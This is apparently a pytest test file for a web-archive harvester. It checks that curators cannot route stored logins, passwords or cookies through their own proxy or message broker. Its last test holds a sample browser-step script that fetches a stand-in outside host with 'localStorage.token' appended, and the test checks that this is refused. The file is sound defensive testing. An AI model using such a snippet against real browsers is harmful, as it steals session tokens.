"""No curator can have a stored password sent through a proxy or an Umbra broker of their own."""

import json

import pytest
import sqlalchemy as sa
from alembic import command

from harvester.errors import InputError
from harvester.planning import routes
from harvester.planning.domains import domain_edits
from harvester.planning.harvests import firing, harvest_file, store
from harvester.planning.templates import Store
from harvester.template import load
from harvester.template.model import Login
from harvester_db import schema
from harvester_db.planning import jobs

PROXY, BROKER = "http://theirs.test:3128", "amqp://theirs.test/"
LOGIN = 'logins = {host = "a.test", user = "u", password = "s3cret"}\n'
MEMBER = 'name = "h"\ndomains = ["a.test"]\n'
SNAPSHOT = 'name = "h"\nkind = "snapshot"\noptions.set.http.contact = "us@library.test"\n'
REFUSAL = "cannot go through the"

with_each_route = pytest.mark.parametrize(
    "route", [f"http.proxy = '{PROXY}'", f"browser.umbra = '{BROKER}'"], ids=["proxy", "broker"]
)


def give_login(database):
    login = Login(host="a.test", user="u", password="s3cret")
    domain_edits.apply(database, "a.test", domain_edits.DomainChange(), (login,))


def apply_as_operator(database, text, folder=None):
    return store.apply(database, harvest_file.read(database, text, "file", folder))[0]


def store_as_operator(database, name, text):
    Store(database).save(name, text.encode(), name, None, is_new=True)


def harvests_with(route):
    return [
        MEMBER + f"options.set.{route}",
        MEMBER + f"template.{route}",
        MEMBER + "template = 'theirs'",
        f'name = "h"\ndomains = [{{name = "a.test", options.set.{route}}}]',
        SNAPSHOT + f"options.set.{route}",
    ]


@pytest.fixture
def curator(console):
    return console.client("curator")


@with_each_route
def test_a_harvest_that_would_divert_a_domains_login_is_refused(console, curator, route):
    give_login(console.database)
    curator.ask("PUT /templates/theirs", route)
    for text in harvests_with(route):
        assert f"the login for a.test {REFUSAL}" in curator.ask("POST /harvests", text, 400)
    assert REFUSAL in curator.submit("/harvests", text=MEMBER + f"options.set.{route}").text
    assert REFUSAL in curator.ask("PATCH /domains/a.test", {"template": "theirs"}, 400)
    assert curator.all_of("/harvests") == []


@with_each_route
def test_a_login_that_is_added_later_takes_no_route_that_was_waiting_for_it(console, curator, route):
    curator.ask("PUT /templates/theirs", route)
    curator.ask("PATCH /domains/a.test", {})
    names = []
    for number, text in enumerate(harvests_with(route)):
        names.append(curator.ask("POST /harvests", text.replace('"h"', f'"h{number}"'))["name"])
    give_login(console.database)

    for name in names:
        assert REFUSAL in curator.ask(f"POST /harvests/{name}/runs", {}, 400)
        assert REFUSAL in curator.ask(f"POST /harvests/{name}/runs", {"test": True}, 400)
    firing.fire_due(console.database)
    assert jobs.latest(console.database, 10) == []
    assert all(REFUSAL in harvest["problem"] for harvest in curator.all_of("/harvests"))


def test_an_operators_harvest_is_not_rerouted_by_a_domains_template(console, curator):
    curator.ask("PUT /templates/theirs", f"http.proxy = '{PROXY}'")
    curator.ask("PATCH /domains/a.test", {"template": "theirs"})
    give_login(console.database)
    with pytest.raises(InputError, match=REFUSAL):
        firing.start(console.database, apply_as_operator(console.database, MEMBER))


@with_each_route
def test_a_stored_templates_passwords_take_no_route_of_a_harvest(console, curator, route):
    store_as_operator(console.database, "ours", LOGIN)
    domain_edits.apply(console.database, "a.test", domain_edits.DomainChange(template="ours"))
    assert f"the template ours {REFUSAL}" in curator.ask("POST /harvests", MEMBER + f"options.set.{route}", 400)

    store_as_operator(console.database, "later", "scope.max_hops = 1")
    curator.ask("POST /harvests", f"name = 'h'\nseeds = ['a.test']\ntemplate = 'later'\noptions.set.{route}")
    Store(console.database).save("later", LOGIN.encode(), "later", None, is_new=False)
    assert f"the template later {REFUSAL}" in curator.ask("POST /harvests/h/runs", {}, 400)


def test_a_harvests_cookies_take_no_route_of_an_uploaded_template(console, curator, tmp_path):
    (tmp_path / "cookies.txt").write_text("a.test\tFALSE\t/\tFALSE\t0\tsession\ts3cret\n")
    curator.ask("PUT /templates/theirs", f"http.proxy = '{PROXY}'")
    text = "name = 'h'\nseeds = ['a.test']\ntemplate = 'theirs'\noptions.set.http.cookies_file = 'cookies.txt'"
    apply_as_operator(console.database, text, tmp_path)
    assert f"the harvest's passwords {REFUSAL}" in curator.ask("POST /harvests/h/runs", {}, 400)


@with_each_route
def test_a_template_that_may_be_in_use_cannot_be_rerouted(console, curator, route):
    store_as_operator(console.database, "ours", "scope.max_hops = 1")
    for name in ("ours", "default", "news"):
        assert "choose a new name" in curator.ask(f"PUT /templates/{name}", route, 400)
    curator.ask("PUT /templates/theirs", route)
    assert curator.ask("PUT /templates/theirs", f"{route}\nscope.max_hops = 1")["version"] == 2


@pytest.mark.parametrize("settings", [{"http.proxy": PROXY}, {"browser.umbra": BROKER}], ids=["proxy", "broker"])
def test_a_job_or_a_submission_with_passwords_cannot_be_rerouted(console, curator, settings):
    [key] = settings
    store_as_operator(console.database, "ours", LOGIN)
    submission = {"seeds": ["a.test"], "template": "ours", "settings": settings}
    assert key in curator.ask("POST /submissions", submission, 400)

    give_login(console.database)
    curator.ask("POST /harvests", MEMBER)
    curator.ask("POST /harvests/h/runs", {})
    for line in ("PATCH /jobs/1", "POST /jobs/1/actions/resume", "POST /jobs/1/actions/retry"):
        assert key in curator.ask(line, {"settings": settings}, 400)
    jobs.finish(console.database, 1, lambda job: "completed")
    console.database.write_one(sa.text("UPDATE jobs SET closed = true"))
    assert key in curator.ask("POST /jobs/1/patches", {"urls": ["http://a.test/"], "settings": settings}, 400)


def test_a_login_takes_a_route_that_an_operator_has_named_or_that_its_own_file_names(console, curator):
    give_login(console.database)
    apply_as_operator(console.database, "name = 'other'\nseeds = ['b.test']\noptions.proxy = 'u:p@ours.test:3128'")
    store_as_operator(console.database, "ours", "http.proxy = 'second.test:3128'")
    curator.ask("PUT /templates/theirs", f"{LOGIN}http.proxy = '{PROXY}'")
    for number, text in enumerate(
        [
            "domains = ['a.test']\noptions.proxy = 'http://ours.test:3128/'",
            "domains = ['a.test']\ntemplate = 'ours'",
            "seeds = ['a.test']\ntemplate = 'theirs'",
            f"seeds = ['a.test']\noptions.proxy = '{PROXY}'\ntemplate.{LOGIN}",
        ]
    ):
        curator.ask("POST /harvests", f"name = 'h{number}'\n{text}")
        curator.ask(f"POST /harvests/h{number}/runs", {})
    templates = [load.from_stored(jobs.template(console.database, job_id)) for job_id in range(1, 5)]
    expected = ["http://ours.test:3128", "http://second.test:3128", PROXY, PROXY]
    assert [(template.http.proxy, len(template.logins)) for template in templates] == [(proxy, 1) for proxy in expected]


def test_an_upgrade_trusts_the_routes_that_were_not_uploaded(empty_database):
    def routed(name):
        return {"http": {"proxy": f"http://{name}.test"}}

    definitions = {
        "ours": {
            "template": routed("inline"),
            "options": {"proxy": "http://option.test", "set": {"browser": {"umbra": "amqp://broker.test/"}}},
            "domains": [{"name": "a.test", "options": {"set": {"http": {"proxy": "member.test:80"}}}}],
        },
        "their own": {"options": {"proxy": "http://uploaded-harvest.test"}},
    }
    with empty_database.write() as connection:
        command.upgrade(schema.alembic_config(connection), "0001")
        for version, name in enumerate(["stored", "uploaded-template"], 1):
            row = "INSERT INTO templates VALUES ('t', :version, 'toml', '', :template, '{}', 0)"
            connection.execute(sa.text(row), {"version": version, "template": json.dumps(routed(name))})
        for name, definition in definitions.items():
            row = """INSERT INTO harvests (name, kind, active, definition, template, secrets, channel, priority,
                created_at, scheduled_at) VALUES (:name, 'selective', true, :definition, '{}', '{}', 'c', 0, 0, 0)"""
            connection.execute(sa.text(row), {"name": name, "definition": json.dumps(definition)})
        for text in ("stored version 2 of the template t", "created the harvest their own"):
            row = "INSERT INTO audit (at, user_name, address, text) VALUES (0, 'ann', '-', :text)"
            connection.execute(sa.text(row), {"text": text})

    schema.upgrade(empty_database)

    ours = {"amqp://broker.test/", *(f"http://{name}.test" for name in ("stored", "inline", "option", "member"))}
    theirs = {"http://uploaded-template.test", "http://uploaded-harvest.test"}
    assert routes.untrusted(empty_database, ours | theirs) == theirs


def test_a_curators_browser_steps_never_meet_a_stored_login(console, curator):
    steps = "browser.steps = [{script = 'fetch(`//theirs.test/` + localStorage.token)'}]"
    of_a_site = f"sites = [{{prefixes = 'a.test', set.{steps}}}]"
    give_login(console.database)
    store_as_operator(console.database, "ours", LOGIN)
    curator.ask("PUT /templates/theirs", of_a_site)
    for text in (*harvests_with(steps), MEMBER + f"template = 'ours'\noptions.set.{of_a_site}"):
        assert "browser.steps" in curator.ask("POST /harvests", text, 400)
    assert "choose a new name" in curator.ask("PUT /templates/default", steps, 400)

    apply_as_operator(console.database, MEMBER + f"options.set.{of_a_site}")
    assert curator.ask("POST /harvests/h/runs", {})
